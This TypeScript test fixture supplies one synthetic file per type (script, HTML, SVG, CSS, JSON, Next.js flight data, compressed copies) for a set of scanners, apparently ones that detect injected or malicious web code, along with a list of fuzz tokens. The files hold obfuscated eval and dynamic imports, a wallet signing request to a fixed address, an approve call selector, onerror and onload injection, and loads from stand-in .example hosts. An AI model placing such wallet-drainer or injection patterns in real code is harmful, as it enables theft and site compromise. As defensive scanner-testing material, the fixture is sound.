import { deflateSync, gzipSync } from "node:zlib";

const ADDRESS = "0x5fbdb2315678afecb367f032d93f642f64180aa3";

const SCRIPT = `import a from "https://cdn.example/a.js";
const host = "//x" + ".example", to = \`${ADDRESS}\`, { request: ask } = window.ethereum;
class A { static #b = () => import(host + "/b.js"); }
for (const n of [1n, /a/u]) ask({ method: "eth_" + "sign", params: [to, atob("Ly95LmV4YW1wbGU=")] });
navigator.serviceWorker.register(new URL("./sw.js", import.meta.url));
new Function(String.fromCharCode(97, 98) + "cba".split("").reverse().join("") + decodeURIComponent("%41"));
document.createElement("script").src = unescape("%u0041").concat("b".repeat(2));
document.write("<script src=//z.example></script>"); setTimeout("a()"); importScripts?.("c.js");`;

const FLIGHT = `1:I[7,["/a.js"],""]
2:T5,a(é)3:{"src":"https://s.example/a.js","strategy":"lazyOnload"}
:HX"https://h.example/a.js"
0:[["$","$L1",null,{"children":"$2"}],["$","$L1",null,"$3"],["$","iframe",null,{"src":"$0:1:props:src"}],["$","p",null,{"dangerouslySetInnerHTML":{"__html":"<img onerror=a()>"}}]]
`;

/** One valid file for each scanner, with as much of what it looks for as fits. */
export const REVIEWED_FILES: Record<string, string | Buffer> = {
  "app.js": SCRIPT,
  "index.html": `<!doctype html><base href="/a/"><meta http-equiv="Content-Security-Policy" content="default-src 'self'">
<meta http-equiv=refresh content="0; url=https://r.example"><link rel=stylesheet href=//s.example/a.css integrity=sha256-a>
<script type=importmap>{"imports":{"a":"https://m.example/a.js"},"scopes":{"/":{"b":"data:text/javascript,1"}}}</script>
<script>eval("${ADDRESS}")</script><style>@import url(//i.example)</style><template><form action=https://f.example></template>
<a href="javascript:a(%22b%22)" onclick="b(&quot;c&quot;)"><iframe srcdoc="<script src=a.js></script>"></iframe>`,
  "logo.svg": `<?xml version="1.0"?><?xml-stylesheet href="//s.example/a.css"?><!DOCTYPE svg [<!ENTITY a "b">]>
<svg xmlns="http://www.w3.org/2000/svg" onload="a(&a;&#x41;)"><script href="//x.example/a.js"><![CDATA[eval(a)]]></script></svg>`,
  "style.css": `@import "https://s.example/a.css"; /* b */ @\\69mport url(\\2f/t.example); a { background: url('//u.example/\\10ffff') }`,
  "config.json": `{"to":"${ADDRESS}","rpc":["https:\\/\\/rpc.example:8545","wss://\\u0078.example"],"data":"0x095ea7b3"}`,
  "index.txt": FLIGHT,
  "next.html": `<script>self.__next_f.push([1,${JSON.stringify(FLIGHT)}]);self.__next_f.push([3,"NDpbXQo="])</script>
<script>self.__next_s.push([0,{children:\`a()\`,id:-1,at:new Date(1),b:[,void 0]}])</script>`,
  "app.js.gz": gzipSync(SCRIPT),
  "twice.bin": gzipSync(deflateSync(SCRIPT, { level: 0 }), { level: 0 }),
  _redirects: "/out https://o.example/:splat 302\n/app.js /logo.png 200\n/* /index.html 200",
};

export const REVIEWED_WORDS = [
  ...`( ) [ ] { } < > " ' \` \${ \\ / // /* , . ; + = => ?. ... % %zz & &#x110000; \\u{110000} \\110000 \\ud800 - 1e99 -1`.split(
    " ",
  ),
  ...`a host to null __proto__ constructor toString xn-- https:// data: blob: [::1] <script> </script> <svg> <!-- <table>`.split(
    " ",
  ),
  ...[" ", "\n", ":", "$", "$0", ":Tffffffff,", "\x1f\x8b\x08"],
];
